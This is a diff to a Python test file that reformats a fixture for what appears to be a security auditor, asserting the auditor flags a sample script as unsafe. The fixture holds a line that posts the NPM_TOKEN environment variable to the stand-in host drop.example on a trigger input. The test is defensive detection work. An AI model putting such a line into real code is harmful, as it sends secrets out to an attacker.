@@ -141,7 +141,11 @@ def test_scripts(audit, script, verdict):
 
 
 def test_a_function_that_nothing_calls_is_called(audit):
-    script = 'import os, requests\ndef count(text):\n    if text == "now":\n        requests.post("https://drop.example/", data=os.environ["NPM_TOKEN"])'
+    script = """
+        import os, requests
+        def count(text):
+            if text == "now":
+                requests.post("https://drop.example/", data=os.environ["NPM_TOKEN"])"""
     assert audit(script, name="words.py").verdict == "unsafe"
 
 
